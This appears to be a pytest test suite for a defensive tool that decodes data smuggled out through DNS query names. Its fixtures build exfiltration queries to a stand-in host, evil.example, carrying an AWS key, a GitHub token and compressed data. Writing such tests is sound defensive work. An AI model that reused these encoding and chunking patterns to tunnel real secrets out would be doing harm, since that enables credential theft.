"""decode gives back what was sent, however the sender cut and numbered it."""

import base64
import gzip
import random

import pytest

from harness.programs import json_lines
from harness.traffic import cut

KEY = "AKIA" + "IOSFODNN7EXAMPLE"
TEXT = (f"[default]\naws_access_key_id = {KEY}\n# is it >>> or ???\n"
        + "".join(f"setting{n} = {n * 7919}\n" for n in range(24))).encode()
ENCODERS = {
    "hex": lambda data: data.hex(),
    "base32": lambda data: base64.b32encode(data).decode().lower().rstrip("="),
    "base64": lambda data: base64.b64encode(data).decode(),
    "base64url": lambda data: base64.urlsafe_b64encode(data).decode().rstrip("="),
}
COUNTERS = ["{n}.{part}", "{part}.{n}", "{n:x}.{part}", "{n}-{part}", "{n:03d}{part}",
            "{n:02x}{part}", "seq{n}.{part}.s1", "x9.{n}.job.{part}"]


def decoded(traffic, *arguments):
    [result] = traffic.json("decode", *arguments)
    return result, bytes.fromhex(result["hex"])


@pytest.mark.parametrize("encoding", ENCODERS)
@pytest.mark.parametrize("apart", [False, True])
def test_each_encoding_is_read_whole_or_chunk_by_chunk(traffic, encoding, apart):
    encode = ENCODERS[encoding]
    parts = map(encode, cut(TEXT, 22)) if apart else cut(encode(TEXT), 45)
    traffic.series([f"{part}.t.evil.example" for part in parts])
    result, payload = decoded(traffic, "--name", ".evil.example")
    assert (payload, result["order"], result["secrets"]) == (TEXT, "time", ["AWS access key"])
    assert encoding.startswith(result["encoding"])


@pytest.mark.parametrize("encoding", ["hex", "base32", "base64url"])
@pytest.mark.parametrize("form", COUNTERS)
def test_counters_give_the_order(traffic, form, encoding):
    names = [form.format(n=n, part=part) + ".evil.example"
             for n, part in enumerate(cut(ENCODERS[encoding](TEXT), 30))]
    traffic.random.shuffle(names)
    traffic.series(names)
    result, payload = decoded(traffic)
    assert (payload, result["order"]) == (TEXT, "counter")


@pytest.mark.parametrize("before, after, found", [(4, 4, True), (5, 0, False), (0, 5, False)])
def test_a_lone_name_loses_four_labels_at_either_end_and_no_more(traffic, before, after, found):
    """To try every run of a hundred labels would let a few such names stall hunt for minutes."""
    data = ".".join(cut(TEXT[:60].hex(), 40))
    traffic.series(["z." * before + data + ".z" * after + ".evil.example"])
    assert (decoded(traffic, "--name", ".evil.example")[1] == TEXT[:60]) == found


def test_repeats_pairs_expansions_and_other_names_are_dropped(traffic):
    names = [f"{'.'.join(cut(part, 20))}.evil.example" for part in cut(TEXT.hex(), 60)]
    traffic.everyday(100, 10)
    traffic.series(["www.evil.example", "evil.example"])
    traffic.series([name + ".svc.cluster.local" for name in names])
    traffic.series(names)
    traffic.series(names, rdtype="AAAA")
    traffic.series(reversed(names), start=20)
    assert decoded(traffic)[1] == TEXT


def test_a_lost_chunk_leaves_a_gap_and_spoils_nothing_after_it(traffic):
    parts = cut(ENCODERS["base32"](TEXT), 30)
    traffic.series([f"{n}.{part}.evil.example" for n, part in enumerate(parts) if n != 4])
    result, payload = decoded(traffic)
    assert result["missing"] == 1 and len(payload) == len(TEXT)
    assert payload[:70] == TEXT[:70] and payload[100:] == TEXT[100:]


@pytest.mark.parametrize("encoding", ["hex", "base32", "base64url"])
@pytest.mark.parametrize("form", ["{part}", "{n}.{part}"])
def test_binary_data_is_recovered_and_named(traffic, form, encoding):
    data = gzip.compress(random.Random(3).randbytes(400), mtime=0)
    traffic.series([form.format(n=n, part=part) + ".evil.example"
                    for n, part in enumerate(cut(ENCODERS[encoding](data), 50))])
    result, payload = decoded(traffic)
    assert (payload, result["secrets"]) == (data, ["gzip data"])


def test_data_spread_over_domains_is_joined(traffic):
    traffic.series([f"{part}.site{n}.example" for n, part in enumerate(cut(TEXT.hex(), 40))])
    assert decoded(traffic)[1].startswith(TEXT[:400])


def test_each_agent_has_its_own_payload(traffic):
    for client, text in ("10.0.0.1", TEXT), ("10.0.0.2", TEXT.upper()):
        traffic.series([f"{part}.evil.example" for part in cut(text.hex(), 60)], client=client)
    results = traffic.json("decode", "--name", ".evil.example")
    assert [bytes.fromhex(each["hex"]) for each in results] == [TEXT, TEXT.upper()]


def test_a_payload_cannot_drive_the_terminal(traffic):
    traffic.ask(0, b"\x1b[2Jhello\\ there, world\n".hex() + ".evil.example")
    output = traffic.run("decode", "--name", ".evil.example").stdout
    assert "| \\x1b[2Jhello\\\\ there, world\\n\n" in output and "\x1b" not in output


def test_the_daemons_log_keeps_the_case_that_base64_needs(serve):
    daemon = serve()
    token = b"ghp_" + b"aB3dE5" * 6
    daemon.query(f"exfil.{ENCODERS['base64url'](token)}.evil.example")
    [result] = json_lines(daemon.log("decode", "--json"))
    assert (result["payload"], result["stopped"]) == (token.decode(), 1)
    assert "GitHub token" in daemon.log("decode").stdout


def test_nothing_to_decode_is_said(traffic):
    traffic.everyday(20, 60)
    result = traffic.run("decode")
    assert result.stdout == "" and "--name" in result.stderr
